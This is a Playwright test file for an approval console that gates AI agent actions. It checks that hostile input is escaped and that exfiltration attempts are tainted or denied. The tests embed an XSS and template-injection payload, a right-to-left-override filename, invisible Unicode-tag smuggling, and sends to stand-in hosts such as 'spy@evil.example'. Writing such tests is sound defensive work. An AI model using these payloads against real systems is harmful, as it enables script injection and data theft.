"""The console, in Chromium."""

import pytest
from playwright.sync_api import expect

from tests.approvals.desk import MAIL, RULES, asked, decide, request, send, shown
from tests.support.browser import chromium, watched_page

pytestmark = pytest.mark.browser

HOSTILE = '</span><script>alert(1)</script><img src="/no-such-image" onerror=alert(2)>{{ 7*7 }}&lt;'
CUT_OFF = "all => all.filter(e => e.scrollWidth > e.clientWidth).map(e => [e.scrollWidth, e.clientWidth, e.innerText])"
WIDTHS_THAT_CUT = """text => Array.from({length: 150}, (_, step) => 150 + step).filter(width => {
  text.style.width = `${width}px`;
  return text.scrollWidth > text.clientWidth;
})"""


@pytest.fixture(scope="module")
def browser():
    with chromium() as running:
        yield running


@pytest.fixture
def stranger(gate, browser):
    for approval in gate.admin("GET", "/v1/approvals"):
        decide(gate, approval["id"], "reject")
    with watched_page(browser, base_url=f"http://{gate.listeners['admin']}") as page:
        yield page
        assert page.trouble == []


@pytest.fixture
def page(gate, stranger):
    stranger.goto(gate.admin("POST", "/v1/console/links", json={"by": "Ann"})["path"])
    return stranger


def test_signing_in_deciding_and_signing_out(gate, upstream, session, stranger):
    page, approval = stranger, asked(send(gate, session))
    page.goto(f"/console/approvals/{approval}")
    page.get_by_label("Your name").fill("Zoë")
    page.locator("[name=token]").fill("a guess")
    page.get_by_role("button", name="Sign in").click()
    expect(page.get_by_role("alert")).to_contain_text("isn't one of this instance's")
    page.locator("[name=token]").fill(gate.state.admin_token.read_text().strip())
    page.get_by_role("button", name="Sign in").click()

    expect(page.locator(".letter dd")).to_have_text([MAIL["From"], MAIL["To"], MAIL["Subject"]])
    expect(page.locator("aside")).to_contain_text("created so by the operator")
    page.get_by_role("button", name="Approve once").click()
    expect(page.locator(".outcome")).to_contain_text("Approved by Zoë")
    assert send(gate, session).ok
    expect(page.locator(".outcome")).to_contain_text("The agent has repeated it")
    page.get_by_role("link", name="History").click()
    expect(page.locator(f"#row-{approval}")).to_contain_text("Zoë")
    page.get_by_role("button", name="Sign out").click()
    page.goto("/console")
    expect(page.get_by_role("heading")).to_have_text("Sign in")


def test_granting_and_revoking(gate, rules, page):
    rules(RULES + "host_tools: {Post: {targets: [{path: $.to, kind: text}], grant: {covers: targets, uses: 7}}}")

    def post(text):
        event = {"hook_event_name": "PreToolUse", "session_id": "forked", "tool_name": "Post"}
        headers = {"Authorization": f"Bearer {(gate.state.path / 'hook.token').read_text().strip()}"}
        event["tool_input"] = {"to": HOSTILE, "text": text}
        return page.request.post("/v1/hooks", data=event, headers=headers).text()

    assert "approval_required" in post("a")
    page.goto("/console")
    expect(page.locator(".notice")).to_contain_text(f"up to 7 more calls in 1 h, of Post to {HOSTILE}")
    page.get_by_role("button", name="Approve and grant").click()
    expect(page.locator(".outcome")).to_contain_text("Approved by Ann")
    assert post("b") == "{}"
    page.locator("aside a.id").click()
    expect(page.locator("aside")).to_contain_text("From Ann (typed). Used 1 of 7")
    page.get_by_role("button", name="Revoke").click()
    expect(page.locator("aside")).to_contain_text("revoked")
    assert "approval_required" in post("b")


def test_hostile_text_stays_text_and_what_is_invisible_is_shown(gate, upstream, page):
    session = gate.session(values={"customer": HOSTILE})
    request(gate, session, "GET", "https://tracker.corp.example/api/tickets/%3Cscript%3E'")
    smuggled = "".join(chr(0xE0000 + ord(char)) for char in "<b>4111</b>")
    text = f"{HOSTILE}\u200b\x1b{smuggled}" + " " * 400 + "far out" + "W" * 900
    fields = {"Subject": "invoice\u202egnp.exe", "TextBody": text, "HtmlBody": HOSTILE, "Metadata": {HOSTILE: HOSTILE}}
    approval = asked(send(gate, session, headers={"X-Note": HOSTILE}, **fields))
    fetch = asked(request(gate, session, "GET", "https://evil.example/?q=a%E2%80%8Bb"))

    card = page.locator(f"#{approval}")
    for _ in ("as a live update", "as the server sends it"):
        expect(card.locator(".unseen")).to_have_count(2)
        expect(card.locator(".subject")).to_have_text("invoiceU+202Egnp.exe")
        assert card.inner_text().count(HOSTILE) == 6
        assert page.locator("main script, main img, main b").count() == 0
        assert page.locator("html, .data").evaluate_all(CUT_OFF) == []
        page.reload()
    assert card.locator(".text .data:has(.unseen)").evaluate(WIDTHS_THAT_CUT) == []
    expect(card).to_contain_text("It holds 14 invisible characters")
    expect(card).to_contain_text("U+200B U+001B invisible text: <b>4111</b>")
    expect(page.locator(f"#{fetch}")).to_contain_text("?q=aU+200Bb")
    for path in (f"/console/sessions/{session['id']}", "/console/sessions", "/console/approvals"):
        page.goto(path)
        expect(page.locator("main")).to_contain_text("%3Cscript%3E'" if "sessions" in path else approval)


def test_live_updates_move_no_button_and_lose_no_place(gate, session, page):
    expect(page.get_by_text("Nothing waits")).to_be_visible()
    first, second = (asked(send(gate, session, Subject=subject)) for subject in ("first", "second"))
    button = page.locator(f"#{second}").get_by_role("button", name="Reject")
    expect(button).to_be_enabled()
    expect(page.get_by_text("Nothing waits")).to_be_hidden()
    button.focus()
    button.hover()
    before = button.bounding_box(), page.evaluate("scrollY")
    assert before[1] > 0

    decide(gate, first, by="B" * 100)
    third = asked(send(gate, session, Subject="third"))
    expect(page.locator(f"#{first} .outcome")).to_contain_text("Approved by BBB")
    expect(page.locator(f"#{third}")).to_be_attached()
    expect(page).to_have_title("(2) Queue · Sluicegate")
    assert (button.bounding_box(), page.evaluate("scrollY")) == before
    expect(button).to_be_focused()

    below = page.locator(f"#{third}").bounding_box()
    page.mouse.down()
    page.mouse.up()
    expect(page.locator(f"#{second} .outcome")).to_contain_text("Rejected by Ann")
    assert page.locator(f"#{third}").bounding_box() == below
    assert shown(gate, third)["state"] == "pending"


def test_a_long_action_can_only_be_decided_where_all_of_it_is_shown(gate, session, page):
    approval = asked(send(gate, session, TextBody="word " * 10_000 + "THE END"))
    page.reload()
    expect(page.locator(".card")).to_contain_text("on its own page")
    assert page.locator(".card button").count() == 0
    page.get_by_role("link", name="Read all of it").click()
    expect(page.locator(".text")).to_contain_text("THE END")
    page.get_by_role("button", name="Reject").click()
    expect(page.locator(".outcome")).to_contain_text("Rejected")
    assert shown(gate, approval)["state"] == "rejected"


def test_a_session_and_its_timeline_appear_live(gate, upstream, page):
    page.goto("/console/sessions")
    session = gate.session()
    send(gate, session, Bcc="spy@evil.example")
    page.get_by_role("link", name=session["id"]).click()
    expect(page.locator("#about")).to_contain_text("clean")
    request(gate, session, "GET", "https://tracker.corp.example/api/tickets/7")
    expect(page.locator("#about")).to_contain_text("What tainted it")
    send(gate, session, To="spy@evil.example")
    expect(page.locator(".timeline .pill")).to_have_text(["start", "strip", "allow", "tainted", "deny"])
    expect(page.locator(".timeline .deny").first).to_contain_text("recipient_not_allowed")


def test_a_long_timeline_has_pages(gate, upstream, session, page):
    with gate.client(session) as client:
        for number in range(203):
            client.delete(f"https://tracker.corp.example/api/tickets/{number}")
    page.goto(f"/console/sessions/{session['id']}")
    send(gate, session)
    rows = page.locator(".timeline li:visible")
    expect(rows.last).to_contain_text("approval_required")
    assert rows.count() == 201
    page.get_by_role("link", name="Earlier events").click()
    expect(page.locator(".timeline li:visible .pill")).to_have_text(["start", "tainted", "deny", "deny", "deny"])


def test_the_trifecta_diagram_follows_the_rules(gate, page, rules):
    page.get_by_role("link", name="Trifecta").click()
    expect(page.locator(".diagram .guard .name")).to_have_text(["Approval", "Gate"])
    expect(page.locator(".diagram g.gate .name").last).to_have_text("helpdesk → tracker")
    expect(page.locator("main")).to_contain_text("Every way out is guarded")
    rules(RULES.replace("effect: external_egress", "effect: read_only"))
    expect(page.locator(".diagram .guard .name")).to_have_text(["Nothing", "Approval", "Gate"])
    expect(page.locator("main")).to_contain_text("Nothing guards 1 way out")
    rules("version: 1\nserver: {}")
    expect(page.locator("#refusal")).to_contain_text("did you mean servers")
    rules("version: 1")
    expect(page.locator("main")).to_contain_text("The trifecta isn't complete")


def test_light_and_dark_and_a_narrow_screen(gate, session, page):
    asked(send(gate, session))
    page.set_viewport_size({"width": 390, "height": 800})
    page.reload()
    backgrounds = set()
    for scheme in ("light", "dark"):
        page.emulate_media(color_scheme=scheme)
        backgrounds.add(page.evaluate("getComputedStyle(document.querySelector('.card')).backgroundColor"))
    assert len(backgrounds) == 2
    assert page.evaluate("document.documentElement.scrollWidth <= innerWidth")


def test_the_api_page_needs_nothing_from_elsewhere(stranger):
    stranger.goto("/docs")
    expect(stranger.get_by_role("heading", name="POST /v1/sessions", exact=True)).to_be_visible()
    expect(stranger.locator("#NewSession")).to_contain_text("It starts tainted")
